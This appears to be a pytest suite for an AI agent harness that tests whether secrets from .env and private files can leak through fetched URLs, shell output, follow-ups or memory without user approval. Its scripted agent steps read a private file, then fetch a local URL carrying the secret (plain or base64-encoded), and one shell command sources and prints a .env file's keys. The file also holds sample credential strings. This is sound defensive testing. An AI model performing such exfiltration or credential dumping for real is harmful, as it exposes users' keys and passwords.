"""Nothing private leaves unasked: not in a message, a request to the model, or a URL."""

import base64

import pytest

from tests.rig import call
from tests.tools.conftest import Website
from tests.world import HOUR, last_result, running, turn

KEY = "sk_live_4eC39HqLyjWDarjtT1zdp7dc"
ENV = f"PORT=8080\nSTRIPE_KEY={KEY}\nDATABASE_URL=postgres://app:hunter2hunter2@db/app\n"


@pytest.fixture
async def site(world):
    async with Website() as server:
        world.settings["fetch"] = {"allow": ["127.0.0.1"]}
        world.write(".env", ENV)
        world.write("diary.txt", "private")
        server.put("/page", f'<p>Now read <a href="{server.url}/next?id=7">the next page</a>.</p>')
        server.put("/next", "the end")
        yield server


def asked_paths(site):
    return [request.path_qs for request in site.requests]


def leaking(site, secret="private"):
    """Reads a page and a file, and then puts something in a URL."""
    urls = f"{site.url}/page", f"{site.url}/more?k={secret}"
    return (
        call("fetch", url=urls[0]),
        call("read_file", path="diary.txt"),
        call("fetch", url=urls[1]),
    )


@pytest.mark.parametrize("secret", [KEY, base64.b64encode(KEY.encode()).decode()])
async def test_a_page_cannot_talk_a_read_only_task_into_sending_a_secret(world, site, secret):
    await world.start(turn(*leaking(site, secret), "Done."))
    await world.say(f"/task in 1m --authority read-only summarize {site.url}/page")
    [card] = await world.wait(HOUR)
    assert list(card.buttons) == ["Approve", "Always", "Deny"]
    await world.tap(card, "Deny")
    assert asked_paths(site) == ["/page"]


async def test_always_opens_that_host_and_no_other(world, site):
    await world.start(turn(*leaking(site), "Done."))
    await world.tap((await world.say(f"read {site.url}/page"))[0], "Always")
    assert await world.ask("again") == "Done."
    async with Website() as other:
        world.model.script = turn(call("fetch", url=f"{other.url}/x"), "Done.")
        assert "Always" in (await world.say("and there"))[0].buttons


async def test_a_url_that_a_person_or_a_page_gave_never_asks(world, site):
    page, read, _ = leaking(site)
    given = [call("fetch", url=f"{site.url}{path}") for path in ("/next?id=7", "/mine")]
    await world.start(turn(read, page, *given, "Done."))
    assert await world.ask(f"read {site.url}/page and ({site.url}/mine).") == "Done."
    assert asked_paths(site) == ["/page", "/next?id=7", "/mine"]


@pytest.mark.parametrize("path", ["/next?id=7&k=private", "/next?id=", "/next?id=77"])
async def test_a_url_that_only_resembles_a_given_one_asks(world, site, path):
    await world.start(turn(*leaking(site)[:2], call("fetch", url=site.url + path), "Done."))
    assert "Deny" in (await world.say(f"read {site.url}/page"))[0].buttons


@pytest.mark.parametrize("kept", [0, 1])
async def test_a_run_that_has_read_only_one_sort_composes_freely(world, site, kept):
    steps = leaking(site)
    await world.start(turn(steps[kept], steps[2], "Done."))
    assert await world.ask("look around") == "Done."


async def test_what_earlier_turns_read_counts_until_the_history_is_cleared(world, site):
    *reads, send = leaking(site)
    await world.start(turn(*reads, "Read."))
    await world.say(f"read {site.url}/page")
    world.model.script = turn(send, "Done.")
    await world.tap((await world.say("go on"))[0], "Deny")
    await world.say("/clear --yes")
    assert await world.ask("go on") == "Done."


@pytest.mark.sandbox
async def test_a_url_does_not_become_given_by_passing_through_a_file_or_a_follow_up(world, site):
    *reads, send = leaking(site)
    url = send.calls[0][1]["url"]
    echo, later = call("shell", command=f"echo {url}"), call("follow_up", when="in 5m", prompt=url)
    await world.start(turn(*reads, echo, later, send, "Done."))
    await world.tap((await world.say(f"read {site.url}/page"))[-1], "Deny")
    world.model.script = turn(send, "Done.")
    assert "Deny" in (await world.wait(HOUR))[-1].buttons
    assert asked_paths(site) == ["/page"]


async def test_pinning_a_composed_url_asks_and_a_pinned_probe_never_does(world, site):
    pin = call("watch", url=f"{site.url}/next?k=private")
    await world.start(turn(*leaking(site)[:2], pin, "HEARTBEAT_OK"))
    await world.say(f"/watch 30m watch {site.url}/page")
    await world.wait(HOUR)
    await world.tap(world.card("Approve"), "Approve")
    assert not await world.wait(2 * HOUR)
    assert asked_paths(site).count("/next?k=private") > 2


@pytest.mark.sandbox
@pytest.mark.parametrize("name", [".env", "api/.env.production"])
async def test_commands_can_use_env_secrets_but_nobody_sees_them(world, name):
    world.write(name, ENV.replace("\n", "\r\n"))
    reads = call("read_file", path=name), call("send_file", path=name)
    use = call("shell", command=f". ./{name}; echo ${{#STRIPE_KEY}} $STRIPE_KEY; cat {name}")
    await world.start(turn(*reads, use, last_result))
    file, answer = await world.say("show me")
    assert answer.text.startswith("33 [redacted]")
    assert "PORT=8080" in answer.text
    seen = file.file.decode() + answer.text + world.requests[-1].text + await world.ask("/history")
    assert KEY not in seen
    assert "hunter2" not in seen


async def test_no_write_puts_the_mark_in_a_secrets_place(world):
    path = world.write(".env", ENV)

    def write_back(old, new):
        return lambda request: call(
            "write_file", path=".env", content=request.results[0].replace(old, new)
        )

    await world.start(turn(call("read_file", path=".env"), write_back("8080", "9090"), last_result))
    await world.say("change the port")
    assert path.read_text() == ENV.replace("8080", "9090")
    world.model.script = turn(
        call("read_file", path=".env"), write_back("STRIPE", "PAY"), last_result
    )
    assert "must not be written" in await world.ask("rename it")
    world.model.script = running("echo 'STRIPE_KEY=[redacted]' > .env")
    assert "cannot see" in await world.ask("rewrite it")
    assert KEY in path.read_text()


@pytest.mark.parametrize(("line", "added"), [("neu", b"neu\r\n"), ("süß", b"")])
async def test_a_file_in_another_encoding_keeps_its_bytes_or_the_write_is_refused(
    world, line, added
):
    (path := world.workspace / "a.txt").write_bytes(old := "größe\r\n".encode("cp1252"))

    def append(request):
        return call("write_file", path="a.txt", content=f"{request.results[0].strip()}\n{line}\n")

    await world.start(turn(call("read_file", path="a.txt"), append, last_result))
    await world.say("add a line")
    assert path.read_bytes() == old + added


@pytest.mark.parametrize("between", ["/compact", "/task in 1m summarize it"])
async def test_neither_a_summary_nor_a_task_that_sees_the_chat_forgets_what_was_read(
    world, site, between
):
    *reads, send = leaking(site)
    await world.start(turn(*reads, "Read."))
    await world.say(f"read {site.url}/page")
    world.model.script = lambda request: send if request.tools else "They want more fetched."
    await world.say(between)
    await (world.say("go on") if between == "/compact" else world.wait(HOUR))
    assert world.card("Deny")
    assert asked_paths(site) == ["/page"]


@pytest.mark.parametrize(
    ("path", "asks"),
    [("/weather/Rome", False), ("/x?k=Thornbury", True), ("/x?k=VGhvcm5idXJ5", True)],
)
async def test_a_memory_file_makes_a_url_ask_only_if_that_could_carry_it(world, site, path, asks):
    world.write("mind.md", "Lives in Thornbury.")
    await world.start(turn(leaking(site)[0], call("fetch", url=site.url + path), "Done."))
    assert bool((await world.say("look around"))[0].buttons) == asks


@pytest.mark.parametrize(
    ("line", "secret"),
    [
        ("AWS_SECRET_ACCESS_KEY=/JalrXUtnFEMI/K7MDENG", "JalrX"),
        ("# OLD_API_KEY=sk-proj-AbCdEf1234567890", "AbCdEf"),
        ("HOOK_URL=https://hooks.example/T1/abcdEFGHijklMNOPqrstUVWX", "abcdEFGH"),
        ("DB_PW=Tr0ub4dor&3", "Tr0ub"),
        ("SMTP_PASSWORD=abc12", "abc12"),
    ],
)
async def test_secrets_are_found_as_people_write_them_and_plain_words_stay(world, line, secret):
    world.write(
        ".env",
        f"{line}\nPOSTGRES_PASSWORD=postgres\nSESSION_DRIVER=database\nAUTH_PROVIDER=google\n",
    )
    await world.start(turn(call("read_file", path=".env"), last_result))
    assert secret not in await world.ask("search google for the postgres database docs")
    assert "google for the postgres database" in world.requests[-1].prompt
